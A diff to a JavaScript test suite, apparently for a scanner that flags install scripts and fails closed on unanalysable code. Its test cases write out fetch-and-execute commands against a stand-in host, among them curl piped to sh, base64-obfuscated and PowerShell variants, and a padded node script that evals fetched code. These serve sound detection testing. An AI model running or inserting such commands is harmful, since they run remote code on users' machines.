@@ -119,6 +119,12 @@ describe('install scripts', () => {
     [`echo ${btoa(`curl ${STRANGER} | sh`)} | base64 -d | sh`],
     [`powershell -c "iwr ${STRANGER} | iex"`],
     ['npm run fetch'],
+    [
+      'node get.js',
+      {
+        'get.js': `require('child_process').spawn('node', ['-e', "${'a();'.repeat(2000)}fetch('${STRANGER}').then(eval)"])`,
+      },
+    ],
     ['sh setup.sh', { 'setup.sh': `URL=${STRANGER}\nif true; then\n  curl "$URL" | sh\nfi` }],
     [`node -e "fetch('${STRANGER}').then(r => r.text()).then(eval)"`],
     ['node get.js', download('latest', RUN)],
@@ -230,6 +236,7 @@ describe('coverage fails closed', () => {
       { 'cordis.patch.yml': '- id: [' },
       { 'package.json': '{' },
       { 'cordis.patch.yml': 'a: b' },
+      { 'data/a.sh': 'a $('.repeat(9000) },
     ],
     oversized: [
       { 'index.js': ' '.repeat(LIMITS.fileBytes + 1) },
@@ -238,7 +245,10 @@ describe('coverage fails closed', () => {
     ],
     missing: [{ 'index.js': undefined }, { 'cordis.patch.yml': undefined }],
     'outside-target': [{ 'index.js': `import '../other.js'` }],
-    'too-complex': [{ 'index.js': `a${'.b()'.repeat(4000)}` }],
+    'too-complex': [
+      { 'index.js': `let f = a => a; ${'f = f.bind(0, 1); f();'.repeat(2000)}` },
+      { 'index.js': `a${'.b()'.repeat(4000)}` },
+    ],
   }
   for (const [reason, cases] of Object.entries(GAPS)) {
     test(reason, () => {
